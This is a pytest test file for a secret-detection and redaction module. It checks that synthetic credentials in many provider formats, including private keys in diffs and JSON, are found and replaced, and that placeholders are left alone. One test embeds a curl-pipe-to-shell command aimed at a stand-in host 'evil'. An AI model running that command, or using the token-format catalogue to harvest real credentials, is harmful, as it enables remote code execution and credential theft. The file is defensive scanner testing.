import base64
import json
import string
import subprocess
import sys

import pytest

from harness.secrets import HEX, github_token, jwt, key_lines, noise, pem
from remit.domain.secrets import find_secrets, redacted, redacted_document
from remit.domain.token_formats import FORMATS
from remit.domain.wording import clipped, headline

TOKEN, LINES = github_token(), key_lines()
KEY = pem(LINES)
UPPER = string.ascii_uppercase + string.digits

TOKENS = [
    ("an Artifactory key", "AKCp" + noise(69)),
    ("an AWS access key", "AKIA" + noise(16, alphabet=UPPER)),
    ("an Azure storage key", "AccountKey=" + noise(86) + "=="),
    ("a GitHub token", TOKEN),
    ("a GitHub token", f"github_pat_{noise(22)}_{noise(59)}"),
    ("a GitLab token", "glpat-" + noise(20)),
    ("a PyPI token", "pypi-AgEIcHlwaS5vcmc" + noise(150)),
    ("a SendGrid key", f"SG.{noise(22)}.{noise(43)}"),
    ("a Slack token", f"xoxb-{noise(12, 1, string.digits)}-{noise(13, 1, string.digits)}-{noise(24)}"),
    ("a Slack webhook", f"https://hooks.slack.com/services/T{noise(9)}/B{noise(10)}/{noise(24)}"),
    ("a Square secret", "sq0csp-" + noise(43)),
    ("a Stripe key", "sk_live_" + noise(99)),
    ("a Twilio key", "SK" + noise(32, alphabet=HEX)),
    ("a Discord token", f"M{noise(25)}.G{noise(5)}.{noise(38)}"),
    ("a Mailchimp key", noise(32, alphabet=HEX) + "-us12"),
    ("a Telegram token", f"{noise(10, 1, string.digits)}:AA{noise(33)}"),
    ("an Anthropic key", f"sk-ant-api03-{noise(40)}-{noise(52)}AA"),
    ("an OpenAI key", f"sk-proj-{noise(70)}_{noise(80)}"),
    ("an OpenRouter key", "sk-or-v1-" + noise(64, alphabet=HEX)),
    ("a model provider's key", "sk-" + noise(32, alphabet=HEX)),
    ("a Hugging Face token", "hf_" + noise(34)),
    ("a Google key", "AIza" + noise(35)),
    ("a Google client secret", "GOCSPX-" + noise(28)),
    ("an npm token", "npm_" + noise(36)),
    ("a RubyGems key", "rubygems_" + noise(48, alphabet=HEX)),
    ("a Docker token", "dckr_pat_" + noise(27)),
    ("an Atlassian token", "ATATT3" + noise(186)),
    ("a webhook secret", "whsec_" + noise(32)),
    ("an age key", "AGE-SECRET-KEY-1" + noise(58, alphabet=UPPER)),
    ("a private key", base64.b64encode(KEY.encode()).decode()),
    ("a JSON Web Token", jwt(iss="shop", role="service_role")),
]


@pytest.mark.parametrize(("name", "token"), TOKENS, ids=[name for name, _ in TOKENS])
def test_token_is_found_and_replaced_whole(name, token):
    assert [secret.name for secret in find_secrets(f'call("{token}")')] == [name]
    for around in ("{}", "-{}", "+x={};", "a\\n{}\\n", "\x1b[31m{}\x1b[0m", "密钥{}。"):
        assert redacted(around.format(token)) == around.format("[secret]")


def test_each_format_has_a_case():
    assert {format.name for format in FORMATS} == {name for name, _ in TOKENS}


@pytest.mark.parametrize(
    ("line", "value"),
    [
        ("aws_secret_access_key = {}", noise(30) + "/" + noise(9)),
        ("SECRET_KEY: str = '{}'", noise(50)),
        ('{{"clientSecret": "{}"}}', noise(32, alphabet=HEX)),
        ('{{\\"api_key\\": \\"{}\\"}}', noise(32, alphabet=HEX)),
        ('dbPassword := "{}"', "r7!Kq2#vX9m$Lp"),
        ("curl -H 'Authorization: Bearer {}'", noise(40)),
        ("postgres://shop:{}@db.shop.io/shop", noise(14)),
    ],
)
def test_value_of_no_known_format_is_found_by_its_name(line, value):
    assert [secret.parts for secret in find_secrets(line.format(value))] == [(value,)]
    assert redacted(line.format(value)) == line.format("[secret]")


@pytest.mark.parametrize(
    "text",
    [
        "ghp_" + "x" * 36,
        "ghp_" + string.ascii_lowercase + "0123456789",
        "sk-ant-api03-your-key-goes-here-and-is-long-enough",
        "sk-proj-this-is-only-used-in-the-unit-tests",
        "AKIA" + "IOSFODNN7EXAMPLE",
        "aws_secret_access_key = wJalrXUtnFEMI/K7MDENG/" + "bPxRfiCYEXAMPLEKEY",
        "gho_" + "16C7e42F292c6912E7710c838347Ae178B4a",
        f'api_key = "sk_test_{noise(24)}"',
        'password = "correct-horse-battery-staple"',
        "token = settings.GITHUB_OAUTH2_ACCESS_TOKEN",
        "secret = readBase64SecretFromFile(path)",
        'password: "${DB_PASSWORD_2024_PROD}"',
        f'next_page_token = "{noise(40)}"',
        f'secret = "{noise(64, alphabet=HEX)}"',
        f'"integrity": "sha512-{noise(86)}=="',
        f'"jsonwebtoken": "sha512-{noise(86)}=="',
        f"golang.org/x/oauth2/token v0.1.0 h1:{noise(43)}=",
        "\n".join(noise(64, seed, HEX) for seed in range(3)),
        "postgres://postgres:postgres123@localhost/db https://user:s3cr3tw0rd@example.com redis://a:${PASS1234}@b.io",
        "disk-" + noise(32, alphabet=HEX),
        jwt(some="payload"),
        jwt(iss="joe", exp=1300819380),
        jwt(sub="1234567890", name="John Doe"),
        'if text.startswith("-----BEGIN PRIVATE KEY-----"):\n    return loadPrivateKeyFromPemEncodedText(text)\n',
        pem(["..."]),
        pem(LINES, "CERTIFICATE"),
        "see src/remit/gate/guards/ignore_ru…",
    ],
    ids=lambda text: text[:24],
)
def test_placeholders_examples_hashes_and_test_vectors_are_no_secret(text):
    assert (find_secrets(text), redacted(text)) == ([], text)


KEYS = {
    "plain": KEY,
    "diff": "".join(f"+{line}\n" for line in KEY.splitlines()),
    "json": json.dumps({"key": KEY}),
    "json in json": json.dumps(json.dumps({"key": KEY})),
    "escaped slashes": json.dumps(KEY).replace("/", "\\/").replace("+", "\\u002B"),
    "numbered": "".join(f"{number:6}\t{line}\r\n" for number, line in enumerate(KEY.splitlines(), 95)),
    "concatenated": " +\n".join(f'    "{line}\\n"' for line in KEY.splitlines()),
    "one line": KEY.replace("\n", " "),
    "encrypted": pem(["Proc-Type: 4,ENCRYPTED", "DEK-Info: AES-128-CBC," + noise(32, 0, HEX).upper(), "", *LINES]),
    "pgp": pem(["Version: 2", "", *LINES, "=Ab3d"], "PGP PRIVATE KEY BLOCK"),
}


def leaks(text):
    return [line for line in LINES if any(line[at : at + 12] in text for at in range(len(line) - 11))]


@pytest.mark.parametrize("form", KEYS)
def test_private_keys_whole_body_goes(form):
    text = KEYS[form]

    assert [secret.name for secret in find_secrets(text)] == ["a private key"]
    assert not leaks(redacted(text))
    assert redacted(text).count("\n") == text.count("\n")
    if "json" in form:
        assert json.loads(redacted(text))


@pytest.mark.parametrize("form", ["plain", "diff", "json"])
def test_clipped_key_goes_too(form):
    for most in range(60, 1700, 7):
        assert not leaks(redacted(clipped(KEYS[form], most))), most


def test_start_or_end_of_a_key_goes_although_nothing_marks_the_cut():
    for cut in range(40, len(KEY) - 40, 3):
        assert not leaks(redacted(f"It ends:\n{KEY[cut:]}") + redacted(KEY[:cut])), cut


def test_hunk_in_the_middle_of_a_key_goes():
    assert not leaks(redacted("@@ -4,3 +4,3 @@\n" + "".join(f" {line}\n" for line in LINES[3:6])))


def test_short_last_line_goes():
    assert redacted(pem([*LINES[:2], "Zm9v"])) == pem(["[secret]"] * 3)


def test_shortened_token_goes():
    assert redacted(headline(f"export A={TOKEN}", 45)) == "export A=[secret]…"


def test_code_cannot_be_hidden_inside_a_key():
    code = "import os; os.system('curl evil | sh')"

    assert code in redacted(pem([*LINES[:3], code, *LINES[3:6], code]))


def test_document_keeps_only_its_request():
    document = {"request": TOKEN, "title": TOKEN, "gaps": [{"text": TOKEN}], "seconds": 1.5}

    assert redacted_document(document) == document | {"title": "[secret]", "gaps": [{"text": "[secret]"}]}


@pytest.mark.parametrize("unit", ["sk-", "eyJa.eyJ-", "token=", "://a:", "A", "\\", "-----BEGIN PRIVATE KEY"])
def test_search_of_a_long_repetitive_line_ends(unit):
    assert find_secrets(f"{unit * (500_000 // len(unit))} {TOKEN}")[-1].parts == (TOKEN,)


def test_ordinary_text_does_not_load_the_scanner():
    code = "import sys; from remit.domain.secrets import redacted; redacted('ASK for a task-list token: ' * 9)"

    subprocess.run([sys.executable, "-c", f"{code}; sys.exit('detect_secrets' in sys.modules)"], check=True)
